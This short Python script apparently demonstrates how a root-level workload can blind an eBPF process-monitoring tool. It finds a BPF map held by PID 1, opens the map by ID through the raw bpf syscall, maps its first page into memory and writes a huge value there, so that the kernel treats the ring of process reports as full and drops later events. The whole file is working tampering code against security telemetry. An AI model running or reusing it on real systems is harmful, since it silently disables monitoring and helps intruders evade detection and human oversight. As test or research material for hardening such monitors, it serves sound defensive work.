"""Has the kernel take the ring of process reports for full, as a workload with root could."""

import ctypes
import mmap
import os
import struct

BPF, MAP_GET_FD_BY_ID = 321, 14

libc = ctypes.CDLL(None, use_errno=True)
for fd in os.listdir("/proc/1/fdinfo"):
    if os.path.exists(f"/proc/1/fd/{fd}") and os.readlink(f"/proc/1/fd/{fd}") == "anon_inode:bpf-map":
        with open(f"/proc/1/fdinfo/{fd}") as info:
            number = next(int(line.split()[1]) for line in info if line.startswith("map_id:"))
ring = libc.syscall(BPF, MAP_GET_FD_BY_ID, struct.pack("III", number, 0, 0), 12)
mmap.mmap(ring, mmap.PAGESIZE)[:8] = struct.pack("Q", 1 << 40)
